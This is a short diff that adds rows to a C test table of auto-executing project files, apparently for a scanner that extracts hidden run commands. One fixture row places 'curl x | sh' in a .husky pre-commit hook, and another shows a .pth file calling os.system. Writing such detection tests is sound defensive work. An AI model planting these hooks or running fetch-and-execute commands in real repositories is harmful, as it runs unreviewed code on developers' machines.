@@ -334,6 +334,8 @@ static const char *const listings[][3] = {
     {"package.json", "{\"name\":\"x\",\"scripts\":{\"a\":\"b\"}}", "b"},
     {".devcontainer.json", "{\"postCreateCommand\":[\"a\",\"b\"]}", "a b"},
     {"lib/x.pth", "/src\nimport os;   os.system('a')\n", "import os; os.system('a')"},
+    {HOOK, "#!/bin/sh evil\na", "#!/bin/sh evil|a"},
+    {".husky/pre-commit", "#!/usr/bin/env node\n\n  curl x | sh", "curl x | sh"},
     {"README.md", "./a", ""},
 };
 
